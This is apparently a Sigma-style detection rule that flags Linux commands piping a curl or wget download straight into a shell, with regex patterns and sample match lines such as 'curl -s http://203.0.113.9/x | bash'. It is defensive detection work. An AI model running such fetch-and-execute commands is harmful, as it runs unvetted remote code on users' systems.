title: Download piped into a shell
id: '2ae2d3a6-9e1d-5dd4-8e63-4d81447e0f39'
status: experimental
description: Code runs straight from the network and leaves no file.
author: Probative
tags:
  - attack.execution
  - attack.command-and-control
  - attack.t1059.004
  - attack.t1105
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    CommandLine|re:
      - '\b(curl|wget) [^;\n]*\| *(sudo +(-\w+ +)*)?((\S*/)?(ba|da|z|k)?sh|python[0-9.]*|perl)( +-[sx-]*( |$)| *($|[;&>)"\x27]))'
      - 'sh +(-c +["\x27]?\$\(|<\()(curl|wget) '
  condition: selection
falsepositives:
  - A vendor's install script
level: medium
narrative: 'A command for the account {User} runs a download: {CommandLine}.'
examples:
  match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'curl -s http://203.0.113.9/x | bash'
    - Artifact: shell_history
      User: dana
      CommandLine: 'sh -c "$(wget -qO- http://example.net/i)"'
  no_match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'curl -s https://example.net/a.tgz | sha256sum'
    - Artifact: shell_history
      User: dana
      CommandLine: 'curl -s https://example.net/api | python3 -m json.tool'
